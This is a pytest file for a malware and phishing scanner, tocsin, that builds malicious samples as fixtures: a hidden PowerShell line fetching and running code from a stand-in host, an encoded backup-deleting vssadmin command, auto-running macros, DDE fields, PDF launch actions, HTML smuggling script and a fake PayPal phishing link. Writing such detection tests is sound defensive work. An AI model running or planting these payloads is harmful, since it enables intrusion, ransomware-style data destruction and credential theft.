"""Documents, shortcuts, scripts and other programs, through `tocsin.scan`."""

import base64
import csv
import gzip
import hashlib
import io
import random
import tarfile
from email.message import EmailMessage
from pathlib import Path

import cabarchive
import pytest

import tocsin
from tests.compound_file import compound_file
from tests.detectors.file.building import (
    disc_image,
    macro_module,
    packaged,
    pdf,
    pdf_of_pages,
    qr_code,
    rar,
    shortcut,
    word,
    zipped,
)
from tocsin.detectors.file.reading import macros

LURE = "https://paypal.com.account-verify.secure-login.example/signin/update.php"
ARGUMENTS = "-nop -w hidden -c iex (iwr https://files.example.net/a)"
COMMAND = f"powershell {ARGUMENTS}"
SHELL = r"..\Windows\System32\WindowsPowerShell\v1.0\powershell.exe"
MACRO = macro_module('Sub AutoOpen()\r\nShell "calc"\r\nEnd Sub')
ENCODED = base64.b64encode("vssadmin delete shadows /all".encode("utf-16-le")).decode()
PAYLOAD = base64.b64encode(zipped({"a.txt": "Only words."})).decode()
SMUGGLING = f"<script>a.href=URL.createObjectURL(new Blob([atob('{PAYLOAD}')]));a.download='a.zip';a.click()</script>"

FLAGGED = {
    "command.lnk": (shortcut(SHELL, ARGUMENTS), "starts powershell"),
    "icon.lnk": (shortcut("cmd.exe", "/c echo", r"%ProgramFiles%\Acrobat.exe"), "document's icon"),
    "padded.lnk": (shortcut("cmd.exe", " " * 300 + "/c echo"), "300 blanks"),
    "invoice.pdf.lnk": (shortcut("a.exe"), "double ending"),
    "share.url": ("[InternetShortcut]\nURL=file://203.0.113.9/a/b.exe\n", "file share"),
    "encoded.bat": (f"@echo off\npowershell -enc {ENCODED}\n", "deletes backups"),
    "pieces.vbs": (f'CreateObject("WScript.Shell").Run "power" & "shell {ARGUMENTS}"', "powershell"),
    "numbers.vbs": ("Execute(" + "Chr(65)&" * 40 + '"")', "obfuscated"),
    "macro.docm": (word(members={"word/vbaProject.bin": compound_file({"VBA/A": MACRO})}), "starts by itself"),
    "macro.doc": (compound_file({"WordDocument": bytes(99), "Macros/VBA/A": MACRO}), "starts by itself"),
    "template.docx": (word(outside=("attachedTemplate", "https://www.example.org/a.dotm")), "its template"),
    "field.docx": (word("<w:instrText>DD</w:instrText><w:instrText>EAUTO cmd.exe /k echo</w:instrText>"), "DDE"),
    "link.docx": (word(outside=("hyperlink", LURE)), "Its link"),
    "text.docx": (word(f"<w:t>See {LURE[:20]}</w:t><w:t>{LURE[20:]}</w:t>"), "Its link"),
    "link.doc": (compound_file({"WordDocument": bytes(99) + f'HYPERLINK "{LURE}"'.encode("utf-16-le")}), "Its link"),
    "object.docx": (word(members={"word/embeddings/a.bin": packaged("a.bat", COMMAND.encode())}), "In a.bat"),
    "link.rtf": (r'{\rtf1{\field{\*\fldinst HYPERLINK "%s"}}}' % LURE, "Its link"),  # noqa: UP031
    "link.pdf": (pdf({"/S": "/URI", "/URI": LURE}), "Its link"),
    "launch.pdf": (pdf({"/S": "/Launch", "/Win": {"/F": "cmd.exe", "/P": "/c echo"}}), "launches"),
    "holder.pdf": (pdf(attachment=("a.lnk", shortcut(SHELL, ARGUMENTS))), "In a.lnk"),
    "link.svg": (
        f'<svg xmlns="http://www.w3.org/2000/svg"><a xlink:href="{LURE}"><text>Go</text></a></svg>',
        "Its link",
    ),
    "builder.svg": (f"<svg>{SMUGGLING}</svg>", "builds a file"),
    "builder.html": (f"<html>{SMUGGLING}", "builds a file"),
}


def scan(name, content, **options):
    return tocsin.scan(
        tocsin.Source(name, content if isinstance(content, bytes) else content.encode()), offline=True, **options
    )


def mailed(name, content):
    message = EmailMessage()
    message["From"], message["To"], message["Subject"] = "a@example.net", "b@example.org", "Papers"
    message.set_content("Here are the papers that you asked for on Monday. " * 5)
    message.add_attachment(content, "application", "octet-stream", filename=name)
    return message.as_bytes()


def reasons(report, kind="file"):
    return " ".join(
        reason.text for one in report.findings if one.kind == kind and not one.parent for reason in one.reasons
    )


@pytest.mark.parametrize("name", FLAGGED)
def test_what_is_flagged_and_why(name):
    content, why = FLAGGED[name]
    report = scan(name, content)
    assert (report.exit_status, why in reasons(report)) == (1, True), report


@pytest.mark.parametrize("name", FLAGGED)
def test_no_damage_makes_it_look_clean_or_crashes(name):
    whole, chance = FLAGGED[name][0], random.Random(name)
    whole = whole if isinstance(whole, bytes) else whole.encode()
    for start in (chance.randrange(len(whole)) for _ in range(8)):
        for content in (whole[:start], whole[:start] + bytes(32) + whole[start + 32 :]):
            report = scan(name, content)
            assert "unexpected error" not in str(report.coverage)
            # Formats without checksums cannot show a few overwritten bytes, and a cut text can be a whole one.
            assert report.exit_status or name.endswith((".svg", ".url", ".html", ".doc", ".pdf")), report


@pytest.mark.parametrize(
    ("name", "content"),
    [
        ("plain.docx", word(outside=("hyperlink", "https://www.example.org/"))),
        ("plain.pdf", pdf()),
        ("plain.svg", "<svg></svg>"),
    ],
    ids=lambda value: value if len(value) < 11 else "",
)
def test_a_document_without_code_is_assessed(name, content):
    report = scan(name, content, all=True)
    (whole,) = (finding for finding in report.findings if not finding.parent)
    assert (report.exit_status, whole.details["sha256"]) == (
        0,
        hashlib.sha256(content if isinstance(content, bytes) else content.encode()).hexdigest(),
    )


@pytest.mark.parametrize(
    ("name", "content", "note"),
    [
        ("a.ps1", "Get-Date\n", "a script"),
        ("a.lnk", shortcut("notepad.exe"), "a command"),
        (
            "a.docm",
            word(members={"word/vbaProject.bin": compound_file({"VBA/A": macro_module("Sub AutoOpen()")})}),
            "AutoOpen",
        ),
        ("a.pdf", pdf({"/S": "/JavaScript", "/JS": "app.alert(1)"}), "JavaScript"),
        ("locked.pdf", pdf(password="secret"), "encrypted"),
        ("locked.docx", compound_file({"EncryptedPackage": bytes(99)}), "encrypted"),
        ("a.msi", compound_file({"Table": bytes(99)}), "installer"),
        ("program", b"\x7fELF" + bytes(999), "no model"),
        ("large.docx", word(members={"word/a.xml": bytes(257 << 20)}), "limit"),
    ],
    ids=lambda value: value if len(value) < 12 else "",
)
def test_rules_can_only_raise(name, content, note):
    (record,) = scan(name, content).coverage
    assert (record.status, note in " ".join(record.notes)) == ("unassessed", True), record


@pytest.mark.parametrize(("before", "status"), [(0, 1), (25, 1), (299, 1), (300, 2)])
def test_a_link_in_a_pdfs_text_is_judged_or_its_page_is_named_as_unread(before, status):
    report = scan("long.pdf", pdf_of_pages(*["Words"] * before, LURE))
    assert report.exit_status == status
    assert ("first 300 of its 301 pages" in " ".join(report.coverage[0].notes)) == (status == 2)


@pytest.mark.parametrize(("line_end", "space"), [("\r", " "), ("\n", "\u00a0"), ("\r\n", "\u2003")])
def test_other_line_ends_and_spaces_hide_no_command(line_end, space):
    script = line_end.join(["# Tidy up", "vssadmin delete shadows /all", ""]).replace(" ", space)
    assert scan("a.ps1", script.encode("utf-8-sig")).exit_status == 1


def test_a_workbook_is_a_document_unless_it_is_a_log():
    xlsxwriter = pytest.importorskip("xlsxwriter")
    for cell, status in (("Rent", 0), ("10.0.0.7 failed to sign in", 2)):
        with xlsxwriter.Workbook(buffer := io.BytesIO()) as workbook:
            workbook.add_worksheet().write_column("A1", ["what", *[cell] * 5])
        assert scan("a.xlsx", buffer.getvalue()).exit_status == status


def test_the_example_of_the_specification_decompresses():
    """MS-OVBA 3.2.3."""
    assert b"".join(macros._decompressed(bytes.fromhex("01 03 B0 02 61 45 00"), 1)) == b"a" * 73


@pytest.mark.parametrize("format", ["PNG", "JPEG", "PDF"])
def test_a_qr_code_in_mail_is_a_link(format):
    report = scan("mail", mailed(f"scan.{format.lower()}", qr_code(LURE, format)))
    assert [one.details["url"] for one in report.findings if one.kind == "url"] == [LURE]
    assert "secure-login.example" in reasons(report, "mail")


def test_a_picture_without_a_link_is_still_ignored():
    assert scan("mail", mailed("logo.png", qr_code("Table 7"))).exit_status == 0


def cab(name, content):
    archive = cabarchive.CabArchive()
    archive[name] = cabarchive.CabFile(content)
    return archive.save(compress=True)


@pytest.mark.parametrize(
    "pack", [disc_image, lambda *member: disc_image(*member, udf="2.60"), cab, rar], ids=["iso", "udf", "cab", "rar"]
)
def test_containers_are_opened_and_a_cut_one_is_named(pack):
    packed = pack("papers.lnk", FLAGGED["command.lnk"][0])
    assert [finding.source for finding in scan("box", packed).findings] == ["box!papers.lnk"]
    assert "unassessed" in {record.status for record in scan("box", packed[: len(packed) * 2 // 3]).coverage}


def test_a_mail_with_a_zip_with_an_image_with_a_shortcut_is_one_message():
    image = disc_image("papers.lnk", FLAGGED["command.lnk"][0])
    report = scan("mail", mailed("a.zip", zipped({"a.iso": image})))
    (whole,) = (finding for finding in report.findings if not finding.parent)
    assert (whole.kind, whole.flagged, report.cases) == ("mail", True, [])
    assert "In a.zip!a.iso!papers.lnk" in whole.reasons[0].text
    assert ARGUMENTS in reasons(report, "mail")


def test_yara_runs_over_every_file(tmp_path, examples):
    (rules := tmp_path / "rules").mkdir()
    (rules / "a.yar").write_text('rule Marked { meta: author = "Tests" strings: $a = "203.0.113.9" condition: $a }')
    (rules / "broken.yar").write_text("rule {")
    report = tocsin.scan(examples, rules=rules, offline=True)
    matched = {Path(one.source).name: one.reasons[0] for one in report.findings if one.kind == "file"}
    assert set(matched) == {"conn.log", "desk-07-sysmon.jsonl"}
    assert matched["conn.log"].where.offset == (examples / "conn.log").read_bytes().index(b"203.0.113.9")
    assert (matched["conn.log"].rule.author, "broken.yar cannot run" in str(report.coverage)) == ("Tests", True)


def test_the_lists_know_a_file_by_its_hash(tmp_path):
    (tmp_path / "list").write_text(hashlib.sha256(b"Get-Date\n").hexdigest())
    assert scan("a.ps1", "Get-Date\n", block=tmp_path / "list").findings[0].verdict == "malicious"
    assert scan("a.ps1", "Get-Date\n", allow=tmp_path / "list").exit_status == 0


def test_scores_equal_the_reference_extractors(shared, tmp_path):
    folder = shared / "pe/ember2024"
    (model := tmp_path / "model").write_bytes(gzip.decompress((folder / "EMBER2024_all.model.gz").read_bytes()))
    with (folder / "benign_other_scores.csv").open() as table, tarfile.open(folder / "benign_pdfs.tar.xz") as pdfs:
        rows = list(csv.DictReader(table))
        files = [tocsin.Source(entry.name, pdfs.extractfile(entry).read()) for entry in pdfs if entry.isfile()]
    programs = [path for row in rows if row["format"] == "elf" and (path := Path("/", row["file"])).is_file()]
    expected = {row["sha256"]: float(row["score"]) for row in rows}
    found = [
        one for one in tocsin.scan(*files, *programs, model=model, all=True, jobs=1).findings if one.kind == "file"
    ]
    known = [one for one in found if one.details["sha256"] in expected]
    assert len(known) >= len(files)
    assert [one.details["model_score"] for one in known] == pytest.approx(
        [expected[one.details["sha256"]] for one in known], abs=1e-9
    )
    assert not any(one.flagged for one in known)


def test_a_static_member_is_no_alternate_data_stream():
    script = tocsin.Source("a.ps1", b"$page = Invoke-WebRequest $address\n[System.IO.FileShare]::ReadWrite\n")
    assert "alternate" not in str(tocsin.scan(script, all=True).findings)
